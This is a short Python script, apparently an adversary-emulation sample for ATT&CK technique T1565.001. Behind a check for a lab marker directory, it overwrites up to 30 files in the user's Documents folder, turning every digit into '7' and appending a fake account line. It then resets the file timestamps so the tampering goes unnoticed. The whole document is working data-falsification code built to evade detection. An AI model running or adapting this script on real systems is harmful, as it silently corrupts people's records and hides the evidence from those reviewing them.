#!/usr/bin/env python3
# T1565.001: changes the digits in documents and puts their times back.
import os
import re
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
for p in sorted((Path.home() / "Documents").rglob("*"))[:30]:
    if p.is_file():
        before = p.stat()
        p.write_bytes(re.sub(rb"\d", b"7", p.read_bytes()) + b"\nNew account: LAB-0000\n")
        os.utime(p, ns=(before.st_atime_ns, before.st_mtime_ns))
